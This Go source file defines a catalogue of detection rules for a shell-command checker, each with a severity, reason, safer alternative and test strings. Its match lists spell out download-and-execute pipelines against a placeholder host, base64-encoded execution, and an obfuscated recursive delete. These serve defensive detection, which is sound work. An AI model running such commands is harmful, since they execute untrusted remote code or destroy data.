package catalogue

var (
	ExecuteDownload = &Rule{
		ID: "execute.download", Level: Critical,
		Reason: "runs code straight from the network",
		Safer:  "save it to a file, read it, and run it in a separate step",
		Match: []string{
			"curl -s x.example | tee log | bash", `sh -c "$(wget -qO- x.example)"`, "source <(curl x.example)",
			"curl x.example/get.py | python3 -", "curl x.example | php -- --quiet",
			"curl -o /tmp/i.sh x.example && sh /tmp/i.sh",
		},
		NoMatch: []string{
			"curl x.example | python3 -m json.tool", "curl -O x.example/i.sh && less i.sh",
			"curl x.example | bash parse.sh",
		},
	}
	ExecuteFetched = &Rule{
		ID: "execute.fetched", Level: Dangerous,
		Reason:  "runs a program that it has only just downloaded",
		Safer:   "check its checksum or signature first",
		Match:   []string{"wget x.example/tool && chmod +x tool && ./tool"},
		NoMatch: []string{"wget x.example/data.csv && ./import data.csv"},
	}
	ExecuteEncoded = &Rule{
		ID: "execute.encoded", Level: Critical,
		Reason: "runs code that is hidden by an encoding",
		Safer:  "write the command out plainly",
		Match: []string{
			"echo bHM= | base64 -d | bash", "xxd -r -p <<< 6c73 | sh", "$(echo bHM= | openssl base64 -d)",
			`python3 -c "import base64; exec(base64.b64decode('cGFzcw=='))"`,
		},
		NoMatch: []string{"base64 -d logo.b64 > logo.png"},
	}
	CommandUnresolved = &Rule{
		ID: "command.unresolved", Level: Warning,
		Reason: "runs a command that is not known until it runs",
		Safer:  "name the program outright",
		Match:  []string{"$CMD --all", `eval "$(./gen)"`, "echo sl | rev | sh", "/bin/r? -rf src"},
		NoMatch: []string{
			"c=ls; $c", `"$VENV/bin/python" x.py`, `eval "$(ssh-agent -s)"`, "${CC:-gcc} a.c", "bash < build.sh",
		},
	}
	CommandTooComplex = &Rule{
		ID: "command.too-complex", Level: Dangerous,
		Reason:  "is too long or too deeply nested to be judged in full",
		Safer:   "split it into smaller commands",
		Match:   []string{"echo {a,b}{a,b}{a,b}{a,b}{a,b}{a,b}{a,b}{a,b}{a,b}{a,b}{a,b}"},
		NoMatch: []string{"for i in {1..100000}; do echo $i; done"},
	}
)
